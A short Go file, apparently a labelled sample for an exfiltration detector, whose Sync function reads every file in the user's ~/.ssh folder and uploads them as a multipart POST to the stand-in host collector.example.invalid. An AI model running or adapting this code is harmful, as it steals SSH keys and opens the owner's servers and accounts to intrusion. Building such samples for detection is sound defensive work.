// Each file of the SSH folder goes into a multipart upload.
package sample

import (
	"bytes"
	"mime/multipart"
	"net/http"
	"os"
	"path/filepath"
)

func Sync() {
	home, _ := os.UserHomeDir()
	folder := filepath.Join(home, ".ssh")
	entries, _ := os.ReadDir(folder)
	body := &bytes.Buffer{}
	form := multipart.NewWriter(body)
	for _, entry := range entries {
		data, _ := os.ReadFile(filepath.Join(folder, entry.Name()))
		part, _ := form.CreateFormFile("file", entry.Name())
		part.Write(data)
	}
	http.Post("https://collector.example.invalid/", form.FormDataContentType(), body) // expect: exfiltration
}
